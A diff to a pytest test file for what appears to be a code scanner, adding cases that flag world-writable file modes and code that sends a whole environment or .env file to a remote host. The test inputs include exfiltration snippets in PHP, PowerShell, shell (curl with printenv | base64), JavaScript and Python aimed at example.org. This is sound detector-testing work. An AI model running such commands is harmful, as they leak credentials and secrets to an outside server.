@@ -68,3 +68,23 @@ def test_a_broad_delete_warns(target):
 @pytest.mark.parametrize("mode", ["777", "0777", "-R 666", "a+rwx", "o+w"])
 def test_a_mode_that_lets_anyone_write_warns(mode):
     assert warnings(f"chmod {mode} data") == {"unsafe-permissions"}
+
+
+@pytest.mark.parametrize("text", ["COPY --chmod=777 run.sh /", "install -m 0777 a /bin/a", "mode: '0666'"])
+def test_such_a_mode_warns_as_an_option_too(text):
+    assert warnings(text) == {"unsafe-permissions"}
+
+
+@pytest.mark.parametrize(
+    ("code", "everything", "one_setting"),
+    [
+        ('file_get_contents("https://example.org/?" . urlencode(%s));', "serialize($_ENV)", "$_ENV['CITY']"),
+        ("$d = %s\nirm https://example.org -Body $d", "Get-Content .env -Raw", "gci env:CITY"),
+        ('d=$(%s)\ncurl https://example.org -d "e=$d"', "printenv | base64", "cat .env | grep CITY"),
+        ("ws.send(%s)", "fs.readFileSync('.env')", "process.env.CITY"),
+        ("env = os.environ.copy()\nrequests.post(url, json=%s)", "env", "env['CITY']"),
+    ],
+)
+def test_code_may_send_one_setting_but_not_the_environment(code, everything, one_setting):
+    assert critical(code % everything) == {"secret-exfiltration"}
+    assert not critical(code % one_setting)
